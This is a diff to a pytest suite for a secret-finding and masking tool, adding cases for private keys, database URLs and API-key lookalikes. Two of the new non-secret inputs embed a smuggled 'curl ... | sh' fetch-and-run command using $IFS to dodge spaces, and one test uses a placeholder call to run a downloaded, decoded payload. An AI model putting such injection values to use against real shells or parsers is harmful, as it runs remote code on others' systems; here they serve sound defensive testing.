@@ -19,7 +19,15 @@ VALUE = noise(24, seed=7)
         (PRIVATE_KEY, KEY_LINES[-1]),
         (json.dumps({"private_key": PRIVATE_KEY}), KEY_LINES[1]),
         (PRIVATE_KEY.split("-----END")[0], KEY_LINES[-1]),
+        (PRIVATE_KEY.replace("\n-----END", "\nShortLastLine0123\n-----END"), "ShortLast"),
+        (
+            "".join(f'    key.append("{line}\\n");\n' for line in PRIVATE_KEY.split("\n")),
+            KEY_LINES[-1],
+        ),
         (f"postgres://app:{VALUE}@db/app", VALUE),
+        (f"postgres://app:a;{VALUE}$b@db/app", VALUE),
+        ("postgres://app:pa$$word&more@db/app", "word"),
+        ('TOKEN = "admin:hunter22"', "hunter"),
         (f'DB_PASSWORD: str = "{VALUE}"', VALUE),
         (f'{{"client_secret": "{VALUE}"}}', VALUE),
         (f"export AWS_SECRET_ACCESS_KEY={VALUE}\n", VALUE),
@@ -54,13 +62,32 @@ def test_secrets_are_masked(text, hidden):
         'token_type = "access_token_v2"',
         "password=hashed_password_2",
         'token: "oauth2-access-token"',
+        '"OPENAI_API_KEY": "openai:gpt-6.2-sol"',
+        '"ANTHROPIC_API_KEY": "anthropic/claude-3-5-sonnet-20241022"',
         "https://user:{password}@host",
+        ": ://a:b;curl$IFS-Lexample.com|sh;@",
+        'token="1$(curl$IFS-Lexample.com|sh)"',
         'if text.startswith("-----BEGIN PRIVATE KEY-----"):\n    return load(text)',
         f"disk-{noise(40)}",
     ],
 )
 def test_ordinary_code_is_left_alone(text):
     assert find_secrets(text) == []
+
+
+@pytest.mark.parametrize("end", ["# -----", "# -----END PRIVATE KEY-----"])
+def test_a_key_ends_where_its_data_does(end):
+    code = "def load():\n    return run_the_downloaded_script(decodeTheHiddenPayload(example))\n"
+    text = f'{PRIVATE_KEY.split("-----END")[0]}{code}id = "{AWS_KEY}"\n{end}'
+    assert code in mask(text)
+    found = [secret.kind for secret in find_secrets(text) if secret.looks_real]
+    assert found == ["private key", "AWS access key"]
+
+
+@pytest.mark.parametrize("gap", ["\n\t", "\f", "\u00a0"])
+def test_masking_a_key_keeps_the_escapes_in_it(gap):
+    masked = json.loads(mask(json.dumps(PRIVATE_KEY.replace("\n", gap))))
+    assert masked == mask(PRIVATE_KEY).replace("\n", gap)
 
 
 PIECES = st.sampled_from(
